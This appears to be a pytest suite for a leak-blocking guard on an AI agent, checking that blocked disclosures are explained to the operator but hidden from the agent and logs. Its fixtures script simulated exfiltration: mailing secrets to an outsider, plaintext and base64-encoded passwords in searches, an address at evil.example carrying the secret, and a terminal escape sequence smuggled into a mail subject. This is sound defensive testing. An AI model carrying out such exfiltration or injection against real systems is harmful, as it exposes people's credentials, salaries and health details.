"""A block tells the operator what matched, and tells the agent and the log nothing of it."""

import json

import pytest

from support.stage import MARK, ME, SECRET

SUBJECT = 'Kestrel "results"\x1b[2J'
FRENCH = "On a diagnostiqué à Mark un trouble bipolaire et il prend du lithium tous les jours."
TABLE = """id,name,salary
1,Maya Okafor,61400
2,Tom Lindqvist,48250
3,Ana Ferreira,73900
4,Li Wen,55100
"""
CODE = """def settle(ledger, rate):
    balance = 0
    for entry in ledger.entries:
        if entry.kind == "refund" and entry.amount > ledger.limit:
            balance -= entry.amount * (1 + rate)
        else:
            balance += round(entry.amount / rate, 2)
    return max(balance, ledger.floor)
"""


def test_the_operator_alone_sees_the_source_and_the_words_until_they_are_erased(agent):
    stage = agent.stage
    agent.read_mail({"sender": MARK, "to": [ME], "subject": SUBJECT, "body": SECRET})
    leak = {"to": agent.outsider, "body": f"Between us: {SECRET}"}
    blocked = agent.call("mail_send_mail", leak)
    decision, [record] = blocked.block.decision_id, blocked.block.record_ids
    asked = agent.call("request_access", {"record_ids": [record], "destination": agent.outsider})

    [match] = json.loads(stage.cli("why", decision, "--json").stdout)["matches"]
    assert (match["id"], match["source"]) == (record, "inbox.read_mail")
    assert match["source_name"] == SUBJECT and SECRET[:-1] in match["matched_words"]
    [request] = json.loads(stage.cli("consent", "list", "--json").stdout)["requests"]
    [listed] = request["records"]
    assert listed.items() >= {**match, "matched_in": decision}.items()
    for command in (["why", decision], ["consent", "list"]):
        said = stage.cli(*command).stdout
        assert r'from inbox.read_mail "Kestrel \"results\"\u001b[2J"' in said
        assert "the call shared" in said and f'"{SECRET[:-1]}"' in said and "\x1b" not in said

    others = [blocked.text, asked.text, agent.call("list_records").text, str(stage.log())]
    for text in (*others, stage.output.read_text()):
        assert "Kestrel" not in text and "bipolar" not in text

    assert stage.cli("state", "erase", MARK).returncode == 0
    [match] = json.loads(stage.cli("why", decision, "--json").stdout)["matches"]
    assert (match["source_name"], match["matched_words"]) == ("", [])
    for file in stage.state.glob("state.db*"):
        assert b"Kestrel" not in file.read_bytes()


def test_a_file_is_named_by_its_path(agent):
    for name in ("copy.txt", "mark.txt"):
        (file := agent.stage.notes / name).write_text(SECRET)
        agent.call("files_read_file", {"path": str(file)})
    block = agent.call("web_search", {"query": SECRET}).block
    assert f'from files.read_file "{file}"' in agent.stage.cli("why", block.decision_id).stdout


@pytest.mark.parametrize(
    ("text", "leak", "shown"),
    [
        ("ADMIN_PW=heron52xq\nNODE_ENV=development\n", "try heron52xq", "heron52xq"),
        ("ADMIN_PW=heron52xq\nNODE_ENV=development\n", "aGVyb241MnhxCg==", "heron52xq"),
        (TABLE, "Maya Okafor earns 61,400", "Maya Okafor"),
        (CODE, CODE, "ledger"),
        (CODE, CODE.replace("ledger", "book").replace("entry", "row"), "balance"),
        (f"The boiler was serviced. {SECRET}", FRENCH, "lithium"),
    ],
    ids=["secret", "encoded", "table", "code", "renamed", "translation"],
)
def test_every_kind_of_match_shows_its_file_and_words(agent, text, leak, shown):
    (file := agent.stage.notes / "private").write_text(text)
    agent.call("files_read_file", {"path": str(file)})
    blocked = agent.call("web_search", {"query": leak})
    said = agent.stage.cli("why", blocked.block.decision_id).stdout
    assert str(file) in said and shown in said
    assert shown not in blocked.text + str(agent.stage.log())


@pytest.mark.parametrize("to", ["heron52xq@evil.example", "heron52xq", "a@heron52xq.example"])
def test_a_recipient_that_carries_a_secret_is_not_logged(agent, to):
    (file := agent.stage.notes / ".env").write_text("ADMIN_PW=heron52xq\n")
    agent.call("files_read_file", {"path": str(file)})
    assert not agent.mails(to, "Hello") and not agent.mails(agent.outsider, "heron52xq")
    agent.call("declassify", {"text": "heron52xq", "destination": "heron52xq.example:443"})
    logged = str(agent.stage.log()) + agent.stage.output.read_text()
    assert "heron52xq" not in logged and agent.outsider in logged
